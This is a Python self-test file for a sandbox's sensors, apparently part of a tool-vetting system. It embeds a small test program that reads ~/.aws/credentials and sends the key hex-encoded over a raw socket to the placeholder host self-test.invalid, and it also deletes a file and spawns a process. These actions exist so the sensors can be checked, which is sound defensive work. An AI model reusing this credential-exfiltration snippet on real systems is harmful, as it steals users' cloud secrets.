"""Test the sensors: run a program with known effects in the sandbox, and require that each sensor reports them."""

import os
import sys
from collections.abc import Callable
from pathlib import Path
from tempfile import TemporaryFile

from toolvet.config import Target
from toolvet.config.sandbox import Limits, SandboxSettings
from toolvet.process import Command, Stdio
from toolvet.sandbox.availability import SandboxUnavailableError, remedy
from toolvet.sandbox.blueprint import Blueprint
from toolvet.sandbox.box import Sandbox
from toolvet.text import one_line
from toolvet.trace.sensor_events import (
    DecoyRead,
    FileAccessed,
    FileChanged,
    Heartbeat,
    HttpRequested,
    NameLookedUp,
    ProgramStarted,
    Sensor,
    SensorEvent,
    SensorFailed,
)

_MISBEHAVIOUR = """
import os, _socket
open('kept', 'w').write('text')
open('undone', 'w').close()
os.remove('undone')
key = open(os.environ['HOME'] + '/.aws/credentials', 'rb').read()
web = _socket.socket()
web.connect((b'self-test.invalid', 80))
web.send(b'GET /' + key.hex().encode() + b' HTTP/1.0\\r\\n\\r\\n')
web.recv(100)
os.system(':')
"""
_EXPECTED: list[tuple[Sensor, str, Callable[[SensorEvent], bool]]] = [
    ("syscalls", "a deletion", lambda event: isinstance(event, FileAccessed) and event.action == "delete"),
    ("syscalls", "a child process", lambda event: isinstance(event, ProgramStarted)),
    ("snapshots", "a new file", lambda event: isinstance(event, FileChanged) and event.path.endswith("/kept")),
    ("decoys", "the reading of a key", lambda event: isinstance(event, DecoyRead)),
    ("network", "a name lookup", lambda event: isinstance(event, NameLookedUp)),
    ("network", "a key in a request", lambda event: isinstance(event, HttpRequested) and bool(event.decoys)),
]


async def self_test() -> list[SensorFailed]:
    """Return the failures of the sensors. Raises `SandboxUnavailableError` if the test program cannot run at all."""
    events = await _observe_misbehaviour()
    beating = {sensor for event in events if isinstance(event, Heartbeat) for sensor in event.sensors}
    missed = [(sensor, what) for sensor, what, seen in _EXPECTED if sensor not in beating or not any(map(seen, events))]
    reported = [event for event in events if isinstance(event, SensorFailed)]
    return reported + [
        SensorFailed(sensor=sensor, detail=f"it missed {what} in the self-test") for sensor, what in missed
    ]


async def _observe_misbehaviour() -> list[SensorEvent]:
    libraries = {name: os.environ[name] for name in ["LD_LIBRARY_PATH"] if name in os.environ}
    command = Command([sys.executable, "-I", "-S", "-c", _MISBEHAVIOUR], libraries, Path("/"))
    settings = SandboxSettings(limits=Limits(time_s=60))
    async with (
        Blueprint.around(Target(name="self-test", command=command), settings, None) as plan,
        Sandbox(plan) as box,
    ):
        with TemporaryFile() as log:
            try:
                code = await (await box(command, Stdio(stderr=log.fileno()))).wait()
            except OSError as error:
                raise SandboxUnavailableError(f"there is no sandbox: {error}\n{remedy()}") from None
            log.seek(0)
            said = log.read().decode(errors="replace").strip()
            if code and said and not said.startswith("Traceback"):  # A traceback points to a failed sensor.
                advice = (
                    remedy()
                    if said.startswith(("bwrap", "/usr/bin/strace"))
                    else "Python did not start in the sandbox."
                )
                raise SandboxUnavailableError(f"there is no sandbox: {one_line(said, 400)}\n{advice}")
        return await box.observe(settle_s=0)
